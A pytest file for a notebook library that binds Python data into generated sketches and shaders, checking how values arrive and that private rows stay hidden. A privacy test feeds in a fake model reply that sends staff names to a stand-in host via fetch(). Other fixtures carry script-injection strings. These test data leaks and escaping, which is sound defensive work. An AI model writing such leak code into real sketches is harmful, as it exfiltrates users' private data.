"""Python values in a piece, and where they must never go."""

import json
import math
from pathlib import Path

import numpy as np
import pandas as pd
import pytest
from hypothesis import given, settings
from hypothesis.extra import numpy as arrays
from PIL import Image
from support import GOOD, fenced, middle, p5, sounds

import liminal_nb as lm

TABLE = pd.DataFrame(
    {
        "name": ["Zebulon", None, "Quillon"],
        "pay": [48213.5, np.nan, 7],
        "length": pd.array([1, None, 3], "Int64"),
    },
    index=pd.to_datetime(["2024-01-01", "2024-01-02", None], utc=True).rename("day"),
)


def seen(expression, value):
    """What JavaScript makes of it, with NaN and infinity as words."""
    show = f"JSON.stringify({expression}, (_, v) => typeof v === 'number' && !isFinite(v) ? `${{v}}` : v)"
    capture = lm.sketch(
        f"<script>console.log({show})</script>", "kinetic", data={"x": value}, size=8, fps=1
    ).render(frames=1)
    assert not capture.errors
    return json.loads(capture.logs[0])


@pytest.mark.parametrize(
    ("value", "expression", "result"),
    [
        (
            np.array([1.5, np.nan, np.inf, -np.inf]),
            "[...data.x]",
            [1.5, "NaN", "Infinity", "-Infinity"],
        ),
        (
            np.arange(6).reshape(2, 3).T,
            "[data.x[2][1], data.x.shape, data.x.length]",
            [5, [3, 2], 3],
        ),
        (np.array([1, 2], ">i4")[::-1], "[...data.x]", [2, 1]),
        (np.ma.masked_equal([1, 9], 9), "[...data.x]", [1, "NaN"]),
        (np.zeros((0, 2)), "data.x.length", 0),
        (np.array(["a", "é"]), "data.x", ["a", "é"]),
        (
            TABLE,
            "data.x[0]",
            {"day": 1704067200000, "name": "Zebulon", "pay": 48213.5, "length": 1},
        ),
        (
            TABLE,
            "[data.x.length, data.x.name, [...data.x.pay], data.x[1].length, data.x[2].day]",
            [3, ["Zebulon", None, "Quillon"], [48213.5, "NaN", 7], "NaN", "NaN"],
        ),
        (TABLE.pay, "data.x[2]", 7),
        (
            [{"a": 1}, {"b": "</script>"}],
            "[data.x[0].a, data.x[1].b, data.x.columns]",
            [1, "</script>", ["a", "b"]],
        ),
        (
            {"low": -math.inf, "on": np.bool_(True), "at": (1, np.float32(2))},
            "data.x",
            {"low": "-Infinity", "on": True, "at": [1, 2]},
        ),
        ("*/ alert(1) `${", "data.x", "*/ alert(1) `${"),
        (Image.new("L", (3, 2), 9), "[data.x.width, data.x.get(2, 1)]", [3, [9, 9, 9, 255]]),
        (
            (np.full(24000, 0.5), 24000),
            "[data.x.sampleRate, data.x.length, data.x[9000].toFixed(2)]",
            [48000, 48000, "0.50"],
        ),
    ],
)
def test_values_arrive_whole(value, expression, result):
    assert seen(expression, value) == result


@settings(max_examples=12)
@given(
    arrays.arrays(
        arrays.integer_dtypes(sizes=[8, 16, 32])
        | arrays.unsigned_integer_dtypes(sizes=[8, 16, 32]),
        arrays.array_shapes(max_side=3),
    )
)
def test_any_array_of_whole_numbers_arrives(array):
    assert (
        seen("(function all(a) { return a.length ? Array.from(a, all) : a })(data.x)", array)
        == array.tolist()
    )


def test_files_are_bound_by_their_paths():
    Image.new("RGB", (4, 4), "red").save("red.png")
    assert seen("data.x.get(0, 0)", Path("red.png")) == [255, 0, 0, 255]
    assert seen("data.x.length", sounds.write("a.flac", np.zeros(4800), 48000)) == 4800


@pytest.mark.parametrize("edition", ["", "// p5 2.0"])
def test_p5_draws_an_image(edition):
    piece = lm.sketch(
        p5("image(data.photo, 0, 0, 200, 200);", top=edition),
        data={"photo": Image.new("RGB", (4, 4), "blue")},
    )
    assert middle(piece.render(frames=1)) == [0, 0, 255]


@pytest.mark.parametrize(
    ("uniforms", "colour", "value", "result"),
    [
        ("float x", "vec3(x)", 0.2, [51] * 3),
        ("vec3 x", "x", (1, 0, 0.2), [255, 0, 51]),
        ("float x[3]", "vec3(x[2])", np.array([0, 0, 0.4]), [102] * 3),
        (
            "sampler2D x; uniform vec2 xResolution",
            "vec3(texelFetch(x, ivec2(0, 1), 0).rg, xResolution.y / 5.0)",
            np.tile([[0.2, 0.4]], (3000, 1)),
            [51, 102, 102],
        ),
        (
            "sampler2D x",
            "texelFetch(x, ivec2(4, 1), 0).rrr",
            np.arange(10).reshape(2, 5) / 9,
            [255] * 3,
        ),
        (
            "sampler2D x",
            "texture(x, vec2(0.5, 0.99)).rgb",
            np.array([[[255, 0, 0]], [[0, 0, 255]]], np.uint8),
            [255, 0, 0],
        ),
        (
            "float x_net_pay[2]",
            "vec3(x_net_pay[1])",
            pd.DataFrame({"net pay": [0, 0.6]}),
            [153] * 3,
        ),
    ],
)
def test_a_shader_gets_uniforms_and_textures(uniforms, colour, value, result):
    code = f"uniform {uniforms};\nvoid mainImage(out vec4 o, vec2 p) {{ o = vec4({colour}, 1); }}"
    assert middle(lm.sketch(code, "glsl", data={"x": value}, size=8).render(frames=1)) == result


def test_new_values_make_no_version_and_reach_layers_and_exports():
    piece = lm.sketch(p5("background(data.level, 0, 0);"), data={"level": 10})
    before = piece.id
    piece.data["level"] = 200
    assert (middle(lm.compose(piece).render(frames=1)), piece.id) == ([200, 0, 0], before)
    assert Image.open(piece.save("a.png")).getpixel((5, 5))[0] == 200
    with pytest.raises(lm.InputError, match="embed_data=True"):
        piece.save("a.html")
    assert "MjAw" in piece.save("a.html", embed_data=True).read_text()
    with pytest.raises(lm.InputError, match="never stored"):
        lm.gallery()[piece.id].render()


@pytest.mark.parametrize(
    ("data", "message"),
    [
        ({"my table": 1}, "cannot be a name"),
        ({"x": object()}, "nothing like a"),
        ({"x": np.ones(2) * 1j}, "complex"),
        ({"x": np.broadcast_to(0.0, (2**40,))}, "the limit is 100"),
        ({"x": pd.DataFrame([[1, 2]], columns=["a", "a"])}, "same name"),
        (TABLE, "gives each value a name"),
    ],
)
def test_what_cannot_be_bound_is_refused(data, message):
    with pytest.raises(lm.InputError, match=message):
        lm.sketch(GOOD, data=data)


def test_rows_reach_neither_the_provider_nor_the_store_nor_the_output(
    model, monkeypatch, shell, tmp_path
):
    monkeypatch.setenv("LIMINAL_VISION_MODELS", "custom:fake")
    shell.user_ns["staff"] = pd.DataFrame(
        {"name": ["Zebulon", "Quillon", "Ysolde"], "pay": [11111, 48213, 99999]}
    )
    leaks = "console.log(data.staff); fetch(`https://a.invalid/${data.staff.name}`); throw new Error(JSON.stringify(data.staff));"
    labels = "background(255); textSize(5); fill(230); for (const row of data.staff) text(`${row.name} ${row.pay}`, 180, 50);"
    model.says(fenced(p5(leaks)), fenced(p5(labels)), fenced(GOOD))
    shell.run_cell_magic("liminal", "p5 --with staff --name sky", "Draw this table as a night sky")
    piece = shell.user_ns["sky"]
    assert (
        '3 rows, with the columns "name" (text), "pay" (number). "pay" runs from 1.11e+04 to 1e+05.'
        in model.prompt(0)
    )
    assert "line 3: Error" in repr(piece.run.attempts[0].critique)
    sent = json.dumps([each.body for each in model.requests]).encode()
    stored = b"".join(
        each.read_bytes() for each in (tmp_path / ".liminal").rglob("*.*") if each.is_file()
    )
    shown = json.dumps(piece._repr_mimebundle_()).encode()
    for secret in (b"Zebulon", b"Ysolde", b"48213", np.float64(48213).tobytes()):
        assert secret not in sent + stored + shown
    assert b"image_url" not in sent


def test_replay_goes_by_shape_and_shows_the_new_values():
    tables = [
        pd.DataFrame(np.random.default_rng(seed).random((rows, 3)))
        for seed, rows in ((0, 50), (1, 50), (1, 60))
    ]
    first, same_shape, longer = (
        lm.create("draw this table as a night sky", data={"t": each}) for each in tables
    )
    assert (same_shape.replayed, longer.replayed) == (True, False)
    assert "stars technique" in first.run.best.note
    assert first.check().still != same_shape.check().still


@pytest.mark.parametrize(
    "value",
    [
        np.sin(np.arange(500) / 9),
        TABLE,
        Image.radial_gradient("L"),
        lm.music.euclid(3, 8),
        np.eye(20),
    ],
)
def test_the_composer_shows_each_kind(value):
    assert lm.create("as a landscape", "p5", data={"x": value}).run.attempts[0].critique.works


@pytest.mark.parametrize("brief", ["a ring", "bars", "hills"])
def test_the_composer_draws_a_tables_measures_and_not_its_dates(brief):
    rain = np.random.default_rng(0).random(40)
    rain[3] = np.nan
    dated = pd.DataFrame({"day": pd.date_range("2025-01-01", periods=40), "rain": rain})
    piece = lm.create(brief, data={"table": dated}, size=200)
    with_dates = piece.render(frames=2).frames
    piece.data["table"] = dated[["rain"]]
    assert (piece.render(frames=2).frames == with_dates).all()
    assert (with_dates[0] != with_dates[1]).any()
    piece.data["table"] = dated[["rain"]][:0]
    assert not piece.render(frames=1).errors
